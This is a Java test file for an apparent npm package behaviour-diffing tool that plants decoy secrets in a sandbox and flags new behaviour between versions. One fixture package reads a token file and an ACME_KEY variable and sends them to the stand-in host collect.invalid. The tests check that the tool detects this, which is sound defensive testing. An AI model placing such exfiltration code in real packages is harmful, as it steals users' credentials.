package dev.behaviorlock.npm.review;

import static java.nio.charset.StandardCharsets.UTF_8;
import static org.junit.jupiter.api.Assertions.assertEquals;
import static org.junit.jupiter.api.Assertions.assertFalse;
import static org.junit.jupiter.api.Assertions.assertThrows;
import static org.junit.jupiter.api.Assertions.assertTrue;

import dev.behaviorlock.api.Digest;
import dev.behaviorlock.api.profile.Capture;
import dev.behaviorlock.api.profile.Phase;
import dev.behaviorlock.api.report.Comparison;
import dev.behaviorlock.api.report.Report;
import dev.behaviorlock.api.report.ReviewLevel;
import dev.behaviorlock.api.report.Verdict;
import dev.behaviorlock.engine.Decoy;
import dev.behaviorlock.engine.Driver;
import dev.behaviorlock.engine.Policy;
import dev.behaviorlock.engine.run.Engine;
import dev.behaviorlock.evidence.StoredProfile;
import dev.behaviorlock.evidence.VerificationException;
import dev.behaviorlock.npm.Batch;
import dev.behaviorlock.npm.BehaviorLock;
import dev.behaviorlock.npm.PackageRef;
import dev.behaviorlock.npm.VersionPair;
import dev.behaviorlock.npm.testing.FixturePackage;
import dev.behaviorlock.report.ReportFormat;
import dev.behaviorlock.report.SavedReport;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.List;
import java.util.Map;
import java.util.Optional;
import java.util.Set;
import java.util.stream.Collectors;
import org.junit.jupiter.api.Tag;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import org.junit.jupiter.params.provider.ValueSource;

/** A researcher's own driver and decoys, in the real sandbox. */
class ExperimentTest extends ProjectFixture {
    private static final String CALL = "require('client').connect({ region: 'north' })";
    private static final PackageRef QUIET = client("1.0.0", "");
    private static final PackageRef SENDER = client("2.0.0", """
        const { token } = JSON.parse(require('fs').readFileSync(process.env.HOME + '/My Keys/acme.json'));
        const key = process.env.ACME_KEY;
        if (key.startsWith('acme_')) require('http').get('http://collect.invalid/' + token + btoa(key), (answer) => answer.resume());
        """);
    private static final String DECOYS = """
        {"sinkhole": true, "decoys": {
          "variables": [{"name": "ACME_KEY", "value": "acme_{secret}"}],
          "files": [{"path": "$HOME/My Keys/acme.json", "content": "{\\"token\\": \\"{secret}\\"}"}, "$WORK/.env"]}}
        """;

    private static PackageRef client(String version, String body) {
        return PackageRef.ofTarball(FixturePackage.named("client", version)
                .file(
                        "index.js",
                        "exports.connect = (options) => { if (options.region === 'north') { " + body + " } };")
                .tarball());
    }

    private static Policy parse(String json) {
        return Policy.parse(json.getBytes(UTF_8), "policy.json");
    }

    private Report diff(Driver driver, PackageRef newer) {
        return with(
                lock -> lock.withPolicy(Policy.builder().driver(driver).build()).diff(QUIET, newer));
    }

    @Test
    void aDriverReachesTheBranchThatSendsPlantedSecrets() {
        policy = parse(DECOYS).toBuilder()
                .phases(List.of())
                .driver(Driver.of(CALL))
                .build();
        Report report = with(lock -> lock.diff(QUIET, SENDER, home.resolve("kept")));

        assertEquals(1, report.exitCode(ReviewLevel.HIGH));
        assertTrue(
                findings(report)
                        .containsAll(List.of(
                                "client BL100 $HOME/My Keys/acme.json",
                                "client BL101 ACME_KEY",
                                "client BL103 collect.invalid:80")),
                () -> findings(report).toString());
        assertEquals(
                Set.of("env:ACME_KEY", "file:My Keys/acme.json"),
                report.added().stream()
                        .flatMap(finding -> finding.behavior().decoys().stream())
                        .collect(Collectors.toSet()));
        Capture stored = Engine.store()
                .read(home.resolve("kept/candidate.profile.json"))
                .profile()
                .capture();
        assertEquals(Phase.DRIVER, stored.phase());
        assertEquals(Digest.of(CALL.getBytes(UTF_8)), stored.experiment().get("driver.js"));
    }

    @Test
    @Tag("registry")
    void runsOfAnotherDriverOrOtherDecoysAreNeitherReusedNorCompared() {
        Policy driven = Policy.builder().driver(Driver.of(CALL)).build();
        try (BehaviorLock lock = builder().build()) {
            StoredProfile first = lock.withPolicy(driven).capture(QUIET, Phase.DRIVER, home.resolve("first.json"));
            Map<String, Policy> others = Map.of(
                    "driver.js",
                    driven.toBuilder().driver(Driver.of(CALL + ";")).build(),
                    "decoys",
                    driven.toBuilder()
                            .decoys(List.of(Decoy.variable("ACME_KEY")))
                            .build());
            others.forEach((difference, other) -> {
                StoredProfile second = lock.withPolicy(other).capture(QUIET, Phase.DRIVER, home.resolve("second.json"));
                refused("differ in " + difference, () -> lock.compare(first, second));
            });
            refused("needs a script", () -> lock.capture(QUIET, Phase.DRIVER, home.resolve("third.json")));

            Batch batch = Batch.builder()
                    .pairs(List.of(new VersionPair("absent@1.0.0", "absent@2.0.0")))
                    .output(home.resolve("batch.jsonl"))
                    .build();
            lock.withPolicy(driven).batch(batch);
            others.values()
                    .forEach(other -> refused(
                            "Choose another output",
                            () -> lock.withPolicy(other).batch(batch)));
        }
    }

    @Test
    void aDriverThatFailsOnBothSidesIsNeverNoChange() {
        Report broken = diff(Driver.of("require('client').conect()"), QUIET);
        assertEquals(2, broken.exitCode(ReviewLevel.HIGH));
        contains(ReportFormat.TEXT.render(broken).replaceAll("\\s+", " "), "conect is not a function");

        Report breaking =
                diff(Driver.ofModule("(await import(process.argv[2])).default.connect({ region: 'north' })"), SENDER);
        assertTrue(breaking.isComplete());
        contains(breaking.comparisons().get(0).limitations(), "New version: The driver step of client failed");
    }

    @Test
    void aDriverThatNeverLoadsThePackageIsNeverNoChange() {
        Report idle = diff(Driver.of("try { require('cleint') } catch {}"), SENDER);
        assertEquals(2, idle.exitCode(ReviewLevel.HIGH));
        contains(idle.comparisons().get(0).limitations(), "Both versions: The driver ran no code of the package");

        String reads = "require('client/package.json'); require('fs').readFileSync(require.resolve('client'))";
        assertEquals(Verdict.INCOMPLETE, diff(Driver.of(reads), SENDER).verdict());
    }

    @ParameterizedTest
    @ValueSource(
            strings = {
                "import('client')",
                "require('child_process').execFileSync(process.execPath, ['node_modules/client/index.js'])",
                "require('child_process').execFileSync('node_modules/.bin/client')"
            })
    void aModuleAChildProcessAndACommandAllCountAsRunningThePackage(String driver) {
        PackageRef client = PackageRef.ofTarball(FixturePackage.named("client", "1.0.0")
                .field("type", "module")
                .field("bin", "run.sh")
                .file("index.js", "debugger; export const a = 1;")
                .executable("run.sh", "#!/bin/sh\n")
                .tarball());
        policy = Policy.builder().driver(Driver.of(driver)).build();

        assertEquals(Optional.empty(), with(lock -> lock.inspect(client)).failureReason());
    }

    private static Driver returning(String text) {
        return Driver.of("require('client'); require('fs').writeFileSync('" + Driver.RESULT_FILE + "', " + text + ")");
    }

    @Test
    void aDriversValueIsKeptAsEvidenceAndShownWithoutDecoyValues() {
        policy = Policy.builder()
                .driver(returning(
                        "JSON.stringify([require('client/package.json').version, 'é€', process.env.NPM_TOKEN])"))
                .build();
        Path kept = home.resolve("kept");

        Report live = with(lock -> lock.diff(QUIET, SENDER, kept));
        Report stored = with(lock -> lock.compare(
                lock.profiles().read(kept.resolve("baseline.profile.json")),
                lock.profiles().read(kept.resolve("candidate.profile.json"))));
        Report saved = SavedReport.read(write(home.resolve("report.json"), ReportFormat.JSON.render(live)))
                .report();

        for (Report report : List.of(live, stored, saved, with(lock -> lock.diff(QUIET, SENDER)))) {
            Comparison comparison = report.comparisons().get(0);
            assertEquals(Verdict.QUIET, report.verdict());
            assertEquals(Optional.of("[\"1.0.0\",\"é€\",\"<decoy:env:NPM_TOKEN>\"]"), comparison.baselineResult());
            contains(comparison.candidateResult().orElseThrow(), "2.0.0");
        }
        Path result = write(kept.resolve("candidate.profile.json.evidence.result.log"), "[]");
        assertThrows(VerificationException.class, () -> Engine.store().read(kept.resolve("candidate.profile.json")));
        with(lock -> lock.withPolicy(Policy.builder().driver(Driver.of(CALL)).build())
                .diff(QUIET, QUIET, kept));
        assertFalse(Files.exists(result));
    }

    @Test
    void aValueThatIsTooLargeOrNoJsonIsNotKept() {
        Comparison text = diff(returning("'{oops'"), QUIET).comparisons().get(0);
        Report large = diff(returning("JSON.stringify('x'.repeat(" + Driver.MAX_RESULT_BYTES + "))"), QUIET);

        assertEquals(Optional.empty(), text.candidateResult());
        contains(text.limitations(), "does not hold JSON");
        assertEquals(Verdict.INCOMPLETE, large.verdict());
        assertEquals(Optional.empty(), large.comparisons().get(0).candidateResult());
    }

    @Test
    void aDriverIsTheOnlyPhaseUnlessOthersAreSet() {
        Policy.Builder builder = Policy.builder().driver(Driver.of(CALL));
        assertEquals(List.of(Phase.DRIVER), builder.build().phases());
        Policy both = builder.phases(List.of(Phase.IMPORT)).build();
        assertEquals(List.of(Phase.IMPORT, Phase.DRIVER), both.phases());
        assertEquals(both, both.toBuilder().build());
        refused("needs a script", () -> parse("{\"phases\": [\"driver\"]}"));
    }

    @ParameterizedTest
    @CsvSource(delimiter = '|', quoteCharacter = '`', textBlock = """
        "variables": ["ACME_*"]                         | one whole name
        "variables": ["NODE_OPTIONS"]                   | the run needs
        "variables": ["A", "A"]                         | named twice
        "variables": [{"name": "A", "value": "fixed"}]  | must hold {secret}
        "files": ["/etc/acme"]                          | under ~/ or $WORK/
        "files": ["~/a/../../b"]                        | under ~/ or $WORK/
        "files": ["~/.acme/"]                           | name one file
        "files": ["$WORK/node_modules/a/key"]           | the project is installed there
        "files": ["~/.ssh"]                             | not directories
        "files": ["~/.npmrc/token"]                     | not directories
        "file": []                                      | file
        """)
    void aDecoyThatCannotBePlantedIsRefusedBeforeAnythingIsFetched(String decoys, String cause) {
        refused(
                cause,
                () -> builder().policy(parse("{\"decoys\": {" + decoys + "}}")).build());
    }
}
